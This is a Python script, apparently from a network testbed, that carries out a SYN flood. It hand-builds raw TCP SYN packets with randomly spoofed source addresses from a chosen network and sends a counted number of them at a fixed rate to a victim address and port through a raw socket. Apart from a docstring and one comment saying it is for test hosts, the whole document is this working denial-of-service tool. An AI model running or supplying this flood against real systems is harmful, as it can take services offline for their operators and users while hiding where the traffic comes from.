"""The testbed's counted SYN flood. hping3 can't keep its forged sources inside one reserved network."""

import random
import socket
import struct
import sys
import time
from ipaddress import ip_network


def syn(source, victim, port):
    addresses = source + socket.inet_aton(victim)
    tcp = struct.pack("!HHIIBBH", random.randint(1024, 65535), port, random.getrandbits(32), 0, 0x50, 2, 512)
    checksum = -(int.from_bytes(addresses + tcp, "big") + socket.IPPROTO_TCP + 20) % 65535
    return struct.pack("!BxH4xBB2x", 0x45, 40, 64, socket.IPPROTO_TCP) + addresses + tcp + struct.pack("!H2x", checksum)


def main(interface, sources, victim, port, packets, rate):
    network, start = ip_network(sources), time.monotonic()
    with socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_RAW) as link:
        link.setsockopt(socket.SOL_SOCKET, socket.SO_BINDTODEVICE, interface.encode())  # only test hosts have it
        for number in range(int(packets)):
            time.sleep(max(0, start + number / float(rate) - time.monotonic()))
            link.sendto(syn(network[random.randrange(network.num_addresses)].packed, victim, int(port)), (victim, 0))


if __name__ == "__main__":
    main(*sys.argv[1:])
